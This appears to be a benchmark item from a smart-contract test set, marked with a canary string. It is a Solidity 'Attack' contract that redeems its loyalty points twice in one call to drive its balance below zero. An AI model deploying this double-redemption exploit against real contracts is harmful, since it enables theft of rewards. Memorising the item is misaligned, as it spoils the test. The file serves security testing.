// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface LoyaltyReward {
    function redeem(uint256 points) external;
    function pointsOf(address customer) external view returns (uint256);
}

// Redeems its points twice, which takes its balance below zero.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        uint256 points = LoyaltyReward(target).pointsOf(address(this)) / 10 * 10;
        LoyaltyReward(target).redeem(points);
        LoyaltyReward(target).redeem(points);
    }
}
